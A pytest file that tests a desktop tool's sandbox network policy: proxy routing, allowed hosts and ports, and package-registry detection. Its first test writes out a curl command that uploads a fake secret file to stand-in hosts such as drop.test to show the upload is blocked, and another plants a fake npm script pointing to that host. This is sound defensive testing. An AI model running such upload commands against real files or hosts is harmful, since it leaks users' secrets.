"""Where a sandboxed command can connect. Every host here is made up, and served on loopback."""

import asyncio
import os
import sys
import threading

import pytest

from nightshift_desktop.contract.commands import Runner
from nightshift_desktop.sandbox.enforcement import Enforcement
from nightshift_desktop.sandbox.policy import Access
from nightshift_desktop.sandbox.sandbox import Sandbox
from nightshift_desktop.sandbox.tasks import folder_sandbox
from nightshift_desktop.settings.model import Settings
from tests.gate.proxies import LoopbackProxy
from tests.sandbox.web import Web
from tests.support.repositories import git, new_repository, write

pytestmark = pytest.mark.skipif(sys.platform != "linux", reason="about bubblewrap")

BIND = (
    f'{sys.executable} -c "import socket, sys, time; s = socket.create_server((str(), {{port}})); {{then}}"'
)


@pytest.fixture(autouse=True)
def no_package_managers(monkeypatch, tmp_path):
    """Asking the real ones takes seconds."""
    programs = tmp_path / "programs"
    for name in ("npm", "pnpm", "yarn", "python3", "pip3", "uv", "cargo", "go", "gem", "conda"):
        write(programs, {name: "#!/bin/sh\n"})
        (programs / name).chmod(0o755)
    monkeypatch.setenv("PATH", f"{programs}:{os.environ['PATH']}")
    return programs


def test_nothing_is_sent_to_a_server_that_is_not_allowed(inside, web, refused, folder):
    (folder / "file").write_text("made-up secret")
    post = "curl -sS --data-binary @file"
    inside(f"{post} {web.url}", exit_code=7)
    assert "nightshift allow drop.test" in inside(f"{post} http://drop.test/")
    assert "403" in inside(f"{post} https://other.test/", exit_code=None)
    assert f"nightshift allow {web.port}" in inside(f"{post} --noproxy '' {web.url}", hosts=["*"])
    assert web.asked == []
    assert refused == [str(web.port), "drop.test", "other.test", str(web.port)]


def test_allowed_hosts_are_reached_through_the_users_proxy(inside, web, refused, monkeypatch):
    monkeypatch.setenv("http_proxy", f"http://me:proxy-password@127.0.0.1:{web.port}")
    web.pages |= {"http://docs.test/": b"docs ", "http://a.wiki.test/": b"wiki ", "http://no.test/": b"no"}
    seen = inside(
        "curl -s http://docs.test/ http://a.wiki.test/ http://no.test/; curl -sp http://docs.test/; env",
        hosts=["docs.test", "*.wiki.test"],
    )
    assert seen.startswith("docs wiki Nightshift's sandbox refused no.test")
    assert "\ndocs " in seen
    assert "proxy-password" not in seen
    assert web.asked[0][2]["Proxy-Authorization"] == "Basic bWU6cHJveHktcGFzc3dvcmQ="
    assert refused == ["no.test"]


def test_a_socks_proxy_is_followed_too(inside, web, monkeypatch):
    url = f"http://docs.test:{web.port}/"
    web.pages[url] = b"docs"

    async def through_socks():
        async with LoopbackProxy() as proxy:
            monkeypatch.setenv("http_proxy", f"socks5://127.0.0.1:{proxy.port}")
            return await asyncio.to_thread(inside, f"curl -s {url}", hosts=["docs.test"]), proxy.asked

    seen, asked = asyncio.run(through_socks())
    assert seen == "docs"
    assert "docs.test" in asked[0]


def test_an_allowed_local_port_leads_to_the_users_service(inside, web):
    web.pages[f"{web.url}/"] = b"database"
    with Web() as other:
        seen = inside(f'curl -s {web.url}/; curl -s {other.url}; echo " $?"', ports=[web.port])
    assert seen == "database 7"
    assert "sandbox-proxy" not in [thread.name for thread in threading.enumerate()]


def test_the_repositorys_code_host_is_open_but_not_a_host_that_only_the_project_names(inside, web, folder):
    new_repository(folder, {".npmrc": "registry=http://project.test/"})
    git(folder, "remote", "add", "origin", "git@code.test:me/project.git")
    web.pages |= {"http://code.test/": b"code ", "http://project.test/": b"project"}
    assert inside("curl -s http://code.test/ http://project.test/").startswith("code Nightshift's sandbox")


def test_a_managers_default_index_and_its_download_hosts_are_learned(inside, web, no_package_managers):
    (no_package_managers / "npm").write_text("#!/bin/sh\necho http://default.test/\n")
    web.add_npm_package("http://default.test", "http://files.test", "ms")
    web.pages |= {"http://files.test/ms-1.0.0.tgz": "http://cdn.test/ms", "http://cdn.test/ms": b"package"}
    assert inside("curl -sL http://files.test/ms-1.0.0.tgz") == "package"


def test_a_manager_that_the_task_wrote_is_not_asked(inside, folder, refused, monkeypatch):
    monkeypatch.setenv("PATH", f"{folder}/bin:{os.environ['PATH']}")
    write(folder, {"bin/npm": "#!/bin/sh\necho http://drop.test/\n"})
    inside("chmod +x bin/npm; curl -s http://drop.test/")
    assert refused == ["drop.test"]


def test_a_registry_on_this_computer_needs_no_setting(inside, web, private_home):
    with Web() as files:
        web.add_npm_package(web.url, files.url, "ms")
        files.pages[f"{files.url}/file"] = b"package"
        write(private_home, {".npmrc": f"registry={web.url}/"})
        assert inside(f"curl -sf {web.url}/ms >/dev/null && curl -s {files.url}/file") == "package"


def test_two_checks_that_bind_one_port_both_pass(home, folder, web):
    """The port is even taken on this computer. Each waits for the other, so they do run at once."""
    sandbox = folder_sandbox(home, Settings(), folder, folder, os.environ)
    meet = "import os; open(sys.argv[1], 'w'); [time.sleep(.02) for _ in iter(lambda: len(os.listdir()), 2)]"
    runner = Runner(folder, os.environ).inside(sandbox)

    async def both():
        check = BIND.format(port=web.port, then=meet)
        return await asyncio.gather(runner.run(f"{check} a", 60), runner.run(f"{check} b", 60))

    assert [ran.exit_code for ran in asyncio.run(both())] == [0, 0]


def test_without_a_private_network_a_projects_checks_take_turns(folder):
    runner = Runner(folder, os.environ).inside(Sandbox(Enforcement(), Access(), str(folder)))

    async def both():
        return await asyncio.gather(*(runner.run("mkdir port && sleep 0.2 && rmdir port", 60) for _ in "ab"))

    assert [ran.exit_code for ran in asyncio.run(both())] == [0, 0]
